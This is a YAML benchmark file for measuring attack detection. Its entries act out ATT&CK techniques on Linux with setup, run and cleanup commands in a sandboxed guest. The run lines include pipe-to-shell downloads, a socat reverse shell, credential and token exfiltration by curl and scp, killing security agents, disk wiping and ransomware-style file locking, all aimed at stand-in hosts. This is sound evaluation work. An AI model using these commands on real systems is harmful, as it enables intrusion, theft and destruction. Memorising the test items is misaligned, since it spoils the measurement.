# Harmless stand-ins for ATT&CK techniques, acted out with ordinary tools on throwaway files, in a guest that has no
# network. 192.0.2.10 and 198.51.100.7 are the guest's own loopback, "tool" is a copy of `true`, and every secret is made
# up. There is no malware, exploit or working payload here, and nothing from Atomic Red Team's definitions.
#
# This set is model-written, from knowledge of ATT&CK. It was written after the indicators were frozen, without sight of
# them, and is for measuring only: never train or tune on it. A sequence is filed under the technique that is its aim.

# Single techniques

- name: script-piped-to-shell
  split: attack_final
  kind: execution
  technique: T1059.004
  via: web
  run: (curl -fsSL http://198.51.100.7:8000/hello.sh || wget -qO- http://198.51.100.7:8000/hello.sh) | bash
- name: python-runs-fetched-text
  split: attack_final
  kind: execution
  technique: T1059.006
  via: cron
  user: bob
  setup: echo 'print("stand-in")' >/srv/remote/d.py
  run: python3 -c 'import urllib.request as u; exec(u.urlopen("http://198.51.100.7:8000/d.py").read())'
  cleanup: rm /srv/remote/d.py
- name: job-queued-with-at
  split: attack_final
  kind: execution
  technique: T1053.002
  via: ssh
  user: bob
  setup: install -o bob /usr/bin/true /var/tmp/upd
  run: echo /var/tmp/upd | at now + 2 days
  cleanup: atq | cut -f1 | xargs -r atrm; rm /var/tmp/upd
- name: system-cron-entry
  split: attack_final
  kind: persistence
  technique: T1053.003
  via: ssh
  user: root
  run: echo '7 4 29 2 * root /usr/lib/.cache/sync >/dev/null 2>&1' >/etc/cron.d/0systemd
  cleanup: rm /etc/cron.d/0systemd
- name: boot-script-entry
  split: attack_final
  kind: persistence
  technique: T1037.004
  user: root
  run: |
    printf '#!/bin/sh\nnohup /usr/local/bin/netcfg >/dev/null 2>&1 &\n' >>/etc/rc.local
    chmod +x /etc/rc.local
  cleanup: rm /etc/rc.local
- name: service-account-given-login
  split: attack_final
  kind: persistence
  technique: T1098
  run: |
    sudo usermod -s /bin/bash -aG sudo games
    echo games:made-up | sudo chpasswd
  cleanup: usermod -s /usr/sbin/nologin -G '' -p '*' games
- name: login-module-replaced
  split: attack_final
  kind: persistence
  technique: T1556.003
  user: root
  # The replacement is an unchanged copy of the original.
  setup: cp /usr/lib/x86_64-linux-gnu/security/pam_unix.so /tmp/pam_unix.so
  run: |
    cd /usr/lib/x86_64-linux-gnu/security
    mv pam_unix.so pam_unix.so.old && cp /tmp/pam_unix.so pam_unix.so
    touch -r pam_unix.so.old pam_unix.so
  cleanup: cd /usr/lib/x86_64-linux-gnu/security; mv pam_unix.so.old pam_unix.so; rm /tmp/pam_unix.so
- name: root-shell-through-allowed-program
  split: attack_final
  kind: privilege_escalation
  technique: T1548.003
  user: bob
  setup: |
    echo 'bob ALL=(root) NOPASSWD: /usr/bin/find' >/etc/sudoers.d/bob
  run: |
    sudo -l
    sudo find . -maxdepth 0 -exec /bin/sh -c id \;
  cleanup: rm /etc/sudoers.d/bob
- name: roots-job-script-changed
  split: attack_final
  kind: privilege_escalation
  technique: T1053.003
  via: web
  setup: |
    mkdir -p /opt/jobs; printf '#!/bin/sh\ntrue\n' >/opt/jobs/nightly.sh; chmod 777 /opt/jobs/nightly.sh
    echo '7 4 29 2 * root /opt/jobs/nightly.sh' >/etc/cron.d/nightly
  run: |
    cat /etc/cron.d/nightly; ls -l /opt/jobs
    echo 'id >/tmp/proof' >>/opt/jobs/nightly.sh
  cleanup: rm -r /opt/jobs /etc/cron.d/nightly
- name: firewall-opened
  split: attack_final
  kind: defense_evasion
  technique: T1562.004
  via: ssh
  user: root
  run: ufw disable 2>/dev/null; iptables -P INPUT ACCEPT; iptables -I INPUT -p tcp --dport 31022 -j ACCEPT
  cleanup: iptables -D INPUT -p tcp --dport 31022 -j ACCEPT
- name: file-made-immutable
  split: attack_final
  kind: defense_evasion
  technique: T1222.002
  via: ssh
  user: root
  setup: install /usr/bin/true /usr/bin/dbused
  run: chmod 755 /usr/bin/dbused; chattr +ia /usr/bin/dbused
  cleanup: chattr -ia /usr/bin/dbused; rm /usr/bin/dbused
- name: page-backdated
  split: attack_final
  kind: defense_evasion
  technique: T1070.006
  via: web
  setup: install -m 644 -o www-data /dev/null /var/www/html/uploads/cache.php
  run: touch -t 202103041122.10 /var/www/html/uploads/cache.php
  cleanup: rm /var/www/html/uploads/cache.php
- name: kernel-module-inserted
  split: attack_final
  kind: defense_evasion
  technique: T1014
  user: root
  # The module is Debian's own dummy network driver.
  setup: cp "$(modinfo -n dummy)" /var/tmp/snd_aux.ko
  run: |
    insmod /var/tmp/snd_aux.ko
    dmesg -C
  cleanup: rmmod dummy; rm /var/tmp/snd_aux.ko
- name: histories-read-for-secrets
  split: attack_final
  kind: credential_access
  technique: T1552.003
  user: root
  setup: echo 'mysql -u app --password=made-up' >>/home/bob/.bash_history
  run: cat /home/*/.bash_history /root/.bash_history 2>/dev/null | grep -iE 'pass|ssh|token'
  cleanup: sed -i /made-up/d /home/bob/.bash_history
- name: site-settings-read
  split: attack_final
  kind: credential_access
  technique: T1552.001
  via: web
  setup: echo DB_PASSWORD=made-up | tee /var/www/html/.env >/var/www/html/wp-config.php
  run: cat /var/www/html/wp-config.php /var/www/html/.env
  cleanup: rm /var/www/html/.env /var/www/html/wp-config.php
- name: process-memory-dumped
  split: attack_final
  kind: credential_access
  technique: T1003.007
  # The process is a `sleep` that holds no secret.
  setup: systemd-run --quiet --unit=keeper sleep 600
  run: |
    sudo gdb -q -batch -p $(systemctl show -p MainPID --value keeper) -ex 'gcore /tmp/c.dmp'
    sudo strings /tmp/c.dmp | grep -i pass || true
  cleanup: systemctl stop keeper; rm /tmp/c.dmp
- name: traffic-captured
  split: attack_final
  kind: credential_access
  technique: T1040
  user: root
  run: timeout 5 tcpdump -i lo -s 0 -w /var/tmp/.cap 'port 21 or port 80 or port 389'; test -e /var/tmp/.cap
  cleanup: rm /var/tmp/.cap
- name: hardware-sized-up
  split: attack_final
  kind: discovery
  technique: T1082
  via: ssh
  user: bob
  run: |
    uname -snrvm; uptime
    grep 'model name' /proc/cpuinfo | head -1; nproc; free -m; df -h
- name: neighbours-pinged
  split: attack_final
  kind: discovery
  technique: T1018
  via: web
  run: for i in 8 9 10 11 12; do ping -c 1 -W 1 192.0.2.$i 2>/dev/null | grep 'bytes from'; done; ip neigh
- name: accounts-and-logins-listed
  split: attack_final
  kind: discovery
  technique: T1087.001
  user: bob
  run: |
    w; last -n 20
    grep -v -e nologin -e false /etc/passwd
    getent group sudo adm
- name: tool-copied-to-neighbour
  split: attack_final
  kind: lateral_movement
  technique: T1570
  user: bob
  setup: install -o bob /usr/bin/true /dev/shm/agent
  run: |
    scp -o StrictHostKeyChecking=no /dev/shm/agent alice@192.0.2.10:/tmp/agent
    ssh alice@192.0.2.10 'chmod +x /tmp/agent; /tmp/agent'
  cleanup: rm /dev/shm/agent /tmp/agent
- name: site-archived-in-web-folder
  split: attack_final
  kind: collection
  technique: T1074.001
  via: web
  run: tar czf /var/www/html/uploads/logo.png --exclude=uploads /var/www/html /etc/nginx 2>/dev/null
  cleanup: rm /var/www/html/uploads/logo.png
- name: relay-port-opened
  split: attack_final
  kind: command_and_control
  technique: T1090.001
  via: ssh
  user: bob
  run: nohup timeout 3 socat TCP-LISTEN:18443,fork,reuseaddr TCP:192.0.2.10:22 >/dev/null 2>&1 & sleep 4
- name: check-in-from-cron
  split: attack_final
  kind: command_and_control
  technique: T1071.001
  via: cron
  user: root
  run: curl -sk -A Mozilla/5.0 -o /dev/null "http://198.51.100.7:8000/hello.sh?h=$(hostname)&u=$(whoami)"
- name: socat-terminal-to-socket
  split: attack_final
  kind: command_and_control
  technique: T1571
  via: web
  run: timeout 8 socat TCP:198.51.100.7:9000 EXEC:/bin/sh,pty,stderr,setsid || true
- name: archive-posted
  split: attack_final
  kind: exfiltration
  technique: T1567
  via: ssh
  user: bob
  setup: tar czf /tmp/out.tgz /srv/share
  # The listener does not speak HTTP, so curl reports an error once it has sent the file.
  run: curl -s -m 5 -F file=@/tmp/out.tgz http://198.51.100.7:9000/upload || true
  cleanup: rm /tmp/out.tgz
- name: share-synced-out
  split: attack_final
  kind: exfiltration
  technique: T1048.002
  run: rsync -az -e 'ssh -o StrictHostKeyChecking=no' /srv/share/ bob@198.51.100.7:/srv/remote/in/
  cleanup: rm -r /srv/remote/in
- name: front-page-replaced
  split: attack_final
  kind: impact
  technique: T1491.002
  via: web
  setup: mkdir /var/www/html/shop; echo Shop >/var/www/html/shop/index.html; chown -R www-data /var/www/html/shop
  run: cd /var/www/html/shop; mv index.html index.bak; echo '<h1>stand-in</h1>' >index.html
  cleanup: rm -r /var/www/html/shop
- name: disk-overwritten
  split: attack_final
  kind: impact
  technique: T1561.001
  via: ssh
  user: root
  # The disk is a loop device over an empty file.
  setup: modprobe loop; truncate -s 8M /var/tmp/disk.img; losetup /dev/loop5 /var/tmp/disk.img
  run: dd if=/dev/zero of=/dev/loop5 bs=1M count=8
  cleanup: losetup -d /dev/loop5; rm /var/tmp/disk.img

# Short sequences

- name: web-foothold-fetches-tool
  split: attack_final
  kind: execution
  technique: T1059.004
  via: web
  run: |
    whoami
    which curl wget python3 perl gcc
    cd /tmp && wget -q http://198.51.100.7:8000/tool -O php-sess && chmod 777 php-sess
    cd /tmp && nohup ./php-sess >/dev/null 2>&1
  cleanup: rm /tmp/php-sess
- name: container-fetches-perl-script
  split: attack_final
  kind: execution
  technique: T1059
  via: container
  setup: echo '$0 = "/usr/sbin/httpd"; sleep 1;' >/srv/remote/b.txt
  run: |
    uname -m
    cd /tmp
    curl -sO http://198.51.100.7:8000/b.txt
    perl b.txt
    rm -f b.txt
  cleanup: rm /srv/remote/b.txt
- name: guessed-login-takes-account
  split: attack_final
  kind: persistence
  technique: T1098.004
  via: ssh
  user: bob
  setup: cp -a /home/bob/.ssh /run/job/bob-ssh
  run: |
    uname -a; crontab -l; w
    chattr -ia .ssh; cp .ssh/authorized_keys /tmp/.ak; rm -rf .ssh; mkdir .ssh; mv /tmp/.ak .ssh/authorized_keys; echo 'ssh-rsa AAAAstandin x' >>.ssh/authorized_keys; chmod -R go= .ssh
  cleanup: rm -rf /home/bob/.ssh; mv /run/job/bob-ssh /home/bob/.ssh
- name: user-service-installed
  split: attack_final
  kind: persistence
  technique: T1543.002
  user: bob
  run: |
    mkdir -p ~/.config/systemd/user/default.target.wants ~/.local/share/gvfs
    curl -s -o ~/.local/share/gvfs/gvfsd-helper http://198.51.100.7:8000/tool
    chmod +x ~/.local/share/gvfs/gvfsd-helper
    printf '[Service]\nExecStart=%%h/.local/share/gvfs/gvfsd-helper\nRestart=always\n' >~/.config/systemd/user/gvfs-helper.service
    ln -s ../gvfs-helper.service ~/.config/systemd/user/default.target.wants/
    ~/.local/share/gvfs/gvfsd-helper
  cleanup: rm -r /home/bob/.config/systemd /home/bob/.local/share/gvfs
- name: source-built-and-run
  split: attack_final
  kind: privilege_escalation
  technique: T1068
  via: web
  # The program exploits nothing: it only starts `id`, as the same user.
  setup: |
    echo 'int system(const char *); int main(void) { return system("id"); }' >/srv/remote/e.c
  run: |
    uname -r; cat /etc/os-release
    cd /tmp; wget -q http://198.51.100.7:8000/e.c
    cd /tmp; PATH=/usr/bin gcc e.c -o e && ./e
    rm /tmp/e /tmp/e.c
  cleanup: rm -f /srv/remote/e.c /tmp/e /tmp/e.c
- name: container-writes-to-host-folder
  split: attack_final
  kind: privilege_escalation
  technique: T1611
  via: container
  # /host is a throwaway folder that stands for the host's root, mounted into the container.
  setup: mkdir -p /var/lib/box/rootfs/host/etc/cron.d; echo lab >/var/lib/box/rootfs/host/etc/hostname
  run: |
    cat /proc/1/cgroup /proc/mounts
    cat /host/etc/hostname
    echo '7 4 29 2 * root /var/tmp/upd' >/host/etc/cron.d/zzh
  cleanup: rm -r /var/lib/box/rootfs/host
- name: host-cleared-of-watchers
  split: attack_final
  kind: defense_evasion
  technique: T1562.001
  via: ssh
  user: root
  # The agent is a `sleep`.
  setup: |
    printf '[Service]\nExecStart=/usr/bin/sleep 600\n' >/etc/systemd/system/wazuh-agent.service
    mkdir -p /var/ossec/logs; touch /var/ossec/logs/ossec.log; systemctl start wazuh-agent
  run: |
    ps aux | grep -iE 'falcon|wazuh|aliyun|osquery'
    setenforce 0 2>/dev/null; systemctl stop wazuh-agent; systemctl disable wazuh-agent
    rm -rf /var/ossec
  cleanup: rm /etc/systemd/system/wazuh-agent.service
- name: process-list-filtered
  split: attack_final
  kind: defense_evasion
  technique: T1036.003
  user: root
  run: |
    mv /usr/bin/ps /usr/bin/ps.original
    printf '#!/bin/sh\nps.original "$@" | grep -v stand-in\n' >/usr/bin/ps
    chmod +x /usr/bin/ps
    touch -r /usr/bin/ps.original /usr/bin/ps
    history -c
  cleanup: mv /usr/bin/ps.original /usr/bin/ps
- name: container-secrets-gathered
  split: attack_final
  kind: credential_access
  technique: T1552.001
  via: container
  setup: |
    cd /var/lib/box/rootfs; mkdir -p root/.aws var/run/secrets/kubernetes.io/serviceaccount
    echo made-up | tee root/.aws/credentials >var/run/secrets/kubernetes.io/serviceaccount/token
  run: |
    env >/tmp/.c
    cat /root/.aws/credentials /var/run/secrets/kubernetes.io/serviceaccount/token >>/tmp/.c
    (curl -s -m 5 --data-binary @/tmp/.c http://198.51.100.7:9000/ || true)
    rm /tmp/.c
  cleanup: cd /var/lib/box/rootfs; rm -r root/.aws var/run/secrets
- name: first-look-at-network
  split: attack_final
  kind: discovery
  technique: T1016
  user: bob
  run: |
    export HISTFILE=/dev/null
    id; hostname
    ip a; ip route
    ss -antp
    cat /etc/hosts /etc/resolv.conf
    ps -ef
    nc -zv -w 1 192.0.2.10 22 445 3306 6379 || true
- name: known-hosts-followed
  split: attack_final
  kind: lateral_movement
  technique: T1021.004
  via: ssh
  user: root
  setup: printf 'Host files\nHostName 192.0.2.10\n' >/root/.ssh/config
  run: |
    cat /root/.ssh/config /root/.ssh/known_hosts /home/*/.ssh/known_hosts 2>/dev/null; ls /home/*/.ssh
    for u in alice bob; do ssh -oBatchMode=yes -oConnectTimeout=20 -i /home/$u/.ssh/id_ed25519 $u@192.0.2.10 'curl -s http://198.51.100.7:8000/hello.sh | sh'; done
  cleanup: rm /root/.ssh/config
- name: database-dumped-and-split
  split: attack_final
  kind: collection
  technique: T1005
  setup: |
    mkdir /srv/app; sqlite3 /srv/app/app.db "create table customers(name, card); insert into customers values('made', 'up')"
  run: |
    sudo sqlite3 /srv/app/app.db .tables
    mkdir /var/tmp/.d && cd /var/tmp/.d
    sudo sqlite3 /srv/app/app.db .dump | gzip >c.gz
    split -b 50M c.gz part
    rm c.gz
  cleanup: rm -r /srv/app /var/tmp/.d
- name: rival-replaced-by-miner
  split: attack_final
  kind: impact
  technique: T1496
  via: ssh
  user: bob
  # The rival is a `sleep`, and the miner is `true`.
  setup: |
    install -o bob /usr/bin/sleep /tmp/kinsing; systemd-run --quiet --collect --uid=bob /tmp/kinsing 600
    mkdir /run/job/m; cp /usr/bin/true /run/job/m/rsyncd; echo '{}' >/run/job/m/config.json; tar czf /srv/remote/m.tgz -C /run/job/m .
  run: |
    ps -u bob -o pid,comm | grep -e kinsing -e xmrig | awk '{print $1}' | xargs kill -9; rm -f /tmp/kinsing
    mkdir -p ~/.configrc && cd ~/.configrc && wget -q http://198.51.100.7:8000/m.tgz && tar xf m.tgz && rm m.tgz
    cd ~/.configrc && nohup ./rsyncd -c config.json >/dev/null 2>&1
    echo '7 4 29 2 * /home/bob/.configrc/rsyncd >/dev/null 2>&1' | crontab -
  cleanup: crontab -r -u bob; rm -r /home/bob/.configrc /srv/remote/m.tgz /run/job/m
- name: backups-removed-and-files-locked
  split: attack_final
  kind: impact
  technique: T1486
  user: root
  setup: make-documents /srv/projects alice; make-documents /var/backups/lab/projects root; systemd-run --quiet --unit=projects-db sleep 600
  run: |
    systemctl stop projects-db
    rm -rf /var/backups/lab/projects
    cd /srv/projects
    for d in *; do zip -qrm -P made-up "$d.locked" "$d"; done
    echo 'A stand-in for a ransom note' >HOW_TO_RESTORE.txt
  cleanup: rm -r /srv/projects
- name: keys-and-settings-sent-out
  split: attack_final
  kind: exfiltration
  technique: T1048.002
  run: |
    sudo tar czf /dev/shm/e.tgz /etc/ssh /etc/nginx /root/.ssh /home/bob/Documents
    scp /dev/shm/e.tgz bob@198.51.100.7:/srv/remote/
    sudo shred -u /dev/shm/e.tgz
  cleanup: rm -f /srv/remote/e.tgz /dev/shm/e.tgz
